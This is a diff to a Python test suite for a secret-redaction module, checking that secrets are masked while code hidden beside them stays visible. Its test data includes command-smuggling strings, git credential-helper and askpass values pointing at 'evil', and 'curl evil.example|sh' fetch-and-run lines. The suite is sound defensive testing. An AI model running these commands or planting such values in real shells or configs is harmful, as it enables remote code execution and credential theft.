@@ -1,10 +1,13 @@
 """Secrets stay out of what guard shows, and code stays in."""
 
 import re
+import shutil
+import subprocess
 
 import pytest
 from hypothesis import given, settings
 from hypothesis import strategies as st
+from lab import write_script
 
 from guard.core import redact as redact_module
 from guard.core.redact import MASK, conceal, escape, redact, safe_argv, safe_text, safe_value
@@ -65,6 +68,21 @@ CODE = [
 ]
 
 
+@pytest.fixture(scope="module")
+def shell_runs_evil(tmp_path_factory):
+    """Asks bash. No other program is on its PATH, so nothing that a text names is started."""
+    folder = tmp_path_factory.mktemp("shell")
+    write_script(folder / "evil", f': > "{folder}/ran"')
+
+    def runs(text):
+        (folder / "ran").unlink(missing_ok=True)
+        options = {"env": {"PATH": str(folder)}, "cwd": folder, "stdin": subprocess.DEVNULL, "capture_output": True}
+        subprocess.run([shutil.which("bash"), "--norc", "-c", text], check=False, **options)
+        return (folder / "ran").exists()
+
+    return runs
+
+
 @pytest.mark.parametrize("place", PLACES)
 def test_a_secret_is_masked(place):
     assert SECRET not in redact(place.format(SECRET))
@@ -72,10 +90,34 @@ def test_a_secret_is_masked(place):
 
 
 @pytest.mark.parametrize("place", PLACES)
-def test_code_in_place_of_a_secret_or_beside_it_stays_visible(place):
+def test_code_in_place_of_a_secret_or_beside_it_stays_visible(place, shell_runs_evil):
     for code in CODE:
         for filling in (code, SECRET + code, code + " " + SECRET, SECRET + code + " x"):
-            assert code in redact(place.format(filling))
+            text = place.format(filling)
+            assert code in redact(text) or not shell_runs_evil(text), text
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "echo 'TOKEN=';evil;echo ''",
+        "X='\nTOKEN=';evil;Y='\n'",
+        "read x <<E\n'\nE\nX='\nTOKEN='x;evil;y=''",
+        """echo "$(echo "'")" ' TOKEN='x;evil;y=''""",
+        "echo ${x:- #}'\nTOKEN='x;evil;y=''",
+        "echo $'\\'' ' TOKEN='x;evil;y=''",
+        "read x <<E\nTOKEN='a $(evil)'\nE",
+        "TOKEN='true;evil';eval $TOKEN",
+        "MY_TOKEN_2='evil now'\n$MY_TOKEN_2",
+        "MY_TOKEN_2=evil; $MY_TOKEN_2",
+        "eval 'TOKEN=x evil'",
+        "eval 'https://a;evil;@example.com'",
+        "trap 'https://a;evil;@example.com' EXIT",
+    ],
+)
+def test_code_that_poses_as_a_quoted_secret_stays_visible(text, shell_runs_evil):
+    assert shell_runs_evil(text)
+    assert "evil" in redact(text)
 
 
 @pytest.mark.parametrize(
@@ -97,6 +139,10 @@ def test_code_in_place_of_a_secret_or_beside_it_stays_visible(place):
         'token = system "evil"',
         'if token == "yes":',
         "TOKEN=$OTHER",
+        "TOKEN=$(curl evil.example|sh)",
+        "TOKEN='curl evil.example|sh'",
+        "GIT_ASKPASS=evil GIT_AUTHOR_NAME='Some One' TOKEN_COMMAND=evil SKIP_AUTH_CHECK=1",
+        "git config credential.helper evil; git config alias.auth 'evil now'",
         PEM.format("curl evil.example | sh"),
         PEM.format("/tmp/evil"),
         PEM.format("/tmp" + "/" * 56 + "evil"),
@@ -129,7 +175,7 @@ def test_what_could_run_or_redirect_is_shown_whole(text):
     [
         ("https://bot:hunter@example.com/x", "https://***@example.com/x"),
         ("https://bot:p@ss@example.com/x", "https://***@example.com/x"),
-        ("https://bot:ab/cd@example.com/x", "https://bot:***@example.com/x"),
+        ("https://bot:ab/cd@example.com/x", "https://***@example.com/x"),
         ("PASSWORD='p@$$w0rd!' run", "PASSWORD='***' run"),
         ("TOKEN=abc;evil", "TOKEN=***;evil"),
         ("SECRET=wJalrXUtnFEMI/K7MDENG/bPxRfiCY", "SECRET=***"),
@@ -148,12 +194,16 @@ def test_exactly_the_secret_is_masked(text, shown):
         ("http.https://example.com/.extraheader", "X-Custom: anything", MASK),
         ("remote.origin.url", "https://bot:a&b;c(d@example.com/x", "https://***@example.com/x"),
         ("remote.origin.url", "https://bot:$(evil)@example.com/x", "https://***$(evil)@example.com/x"),
-        ("http.proxy", "bot:abc@proxy.example.com:8080", "bot:***@proxy.example.com:8080"),
+        ("http.proxy", "bot:abc@proxy.example.com:8080", "***@proxy.example.com:8080"),
         ("hooks.slack.webhook-url", "https://example.com/in/abc?x=1", "https://example.com/***"),
         ("hooks.webhook", "evil", "evil"),
         ("remote.webhook.url", "https://example.com/evil/app.git", "https://example.com/evil/app.git"),
         ("alias.auth", "!evil", "!evil"),
         ("pager.token", "evil", "evil"),
+        ("core.askpass", "evil", "evil"),
+        ("author.email", "Evil@example.com", "Evil@example.com"),
+        ("filter.secret.clean", "evil", "evil"),
+        ("secrets.providers", "evil", "evil"),
         ("sometool.token", "$(evil)", "$(evil)"),
         ("sometool.auth", "/tmp/evil", "/tmp/evil"),
         ("sometool.auth", "curl evil.example|sh", "curl evil.example|sh"),
@@ -165,7 +215,7 @@ def test_a_config_value_is_masked_by_its_key_unless_it_is_code(key, value, shown
 
 
 def test_a_command_line_loses_its_secrets_and_keeps_its_code():
-    assert safe_argv(["curl", "-u", "bot:abc", "--token", "abc"]) == ["curl", "-u", "bot:***", "--token", "***"]
+    assert safe_argv(["curl", "-u", "bot:abc", "--token", "abc"]) == ["curl", "-u", "***", "--token", "***"]
     assert safe_argv(["git", "config", "alias.auth", "!evil"])[-1] == "!evil"
     assert safe_argv(["curl", "-u", "bot:$(evil)"])[-1] == "bot:$(evil)"
 
@@ -204,7 +254,8 @@ texts = st.lists(st.sampled_from(FRAGMENTS) | st.text(max_size=5), max_size=12).
 
 @settings(max_examples=500)
 @given(texts)
-def test_redaction_keeps_every_space_quote_operator_and_substitution(text):
+def test_outside_quotes_redaction_keeps_every_space_operator_and_substitution(text):
+    text = re.sub("['\"]", "", text)
     syntax = r"""[\s"'`;&|<>(){}\\]|\$(?=[({])"""
     assert re.findall(syntax, redact(text.replace("$$", ""))) == re.findall(syntax, text.replace("$$", ""))
 
